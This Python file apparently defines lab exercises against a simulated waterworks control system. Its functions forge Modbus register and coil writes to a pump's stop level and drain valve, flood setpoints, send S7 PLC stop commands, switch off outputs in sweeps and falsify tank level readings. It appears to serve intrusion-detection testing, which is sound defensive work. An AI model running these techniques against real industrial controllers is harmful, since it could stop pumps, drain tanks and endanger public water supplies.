"""The exercises against the waterworks. Each runs on the attacker's host, inside the lab."""

from lab import controllers
from lab.attacks import Run, wait_out
from lab.waterworks import ask_to_restart, modbus_client, s7_client


def stranger_write(run: Run) -> None:
    """Sets the level at which the pump stops to what it is already: only the asker is wrong."""
    with modbus_client(run.target[0]) as tank:
        for _ in run.steps:
            tank.write_register(controllers.STOP_LEVEL, run.waterworks.process.stop_level)


def foreign_command(run: Run) -> None:
    """Works the drain valve, which the master never does, on the master's own connection."""
    for step in run.steps:
        with run.waterworks.turn:
            run.waterworks.tank.write_coil(controllers.DRAIN_VALVE, step % 2 == 0)


def wild_setpoint(run: Run) -> None:
    """The operator's usual command, with the level `size`; and at the end the old level."""
    waterworks = run.waterworks
    usual = waterworks.process.stop_level
    with waterworks.turn:
        waterworks.tank.write_register(controllers.STOP_LEVEL, run.size)
    wait_out(run)
    with waterworks.turn:
        waterworks.tank.write_register(controllers.STOP_LEVEL, usual)


def write_flood(run: Run) -> None:
    """The operator's usual command, over and over."""
    waterworks = run.waterworks
    for _ in run.steps:
        with waterworks.turn:
            waterworks.tank.write_register(controllers.STOP_LEVEL, waterworks.process.stop_level)


def plc_stop(run: Run) -> None:
    with s7_client(run.target[0]) as plc:
        for _ in run.steps:
            plc.plc_stop()


def register_sweep(run: Run) -> None:
    with modbus_client(run.target[0]) as controller:
        for step in run.steps:
            controller.read_holding_registers(step)


def write_sweep(run: Run) -> None:
    """Switches off one output after another."""
    with modbus_client(run.target[0]) as controller:
        for step in run.steps:
            controller.write_coil(step, False)


def unit_sweep(run: Run) -> None:
    """Asks one unit after another what it is. The controller answers for them all."""
    with modbus_client(run.target[0]) as controller:
        for step in run.steps:
            controller.read_device_information(device_id=1 + step)


def controller_guessing(run: Run) -> None:
    ask_to_restart(run.target[0], (f"guess{step}" for step in run.steps))


def forged_level(run: Run) -> None:
    """The tank's replies give a level that is `size` millimetres too low."""
    process = run.waterworks.process
    process.forge_level = lambda level: level - run.size
    wait_out(run)
    process.forge_level = None


def neighbour(run: Run) -> None:
    """A controller that only ever answered reads another's registers."""
    with modbus_client(run.target[0]) as controller:
        for _ in run.steps:
            controller.read_input_registers(0, count=4)
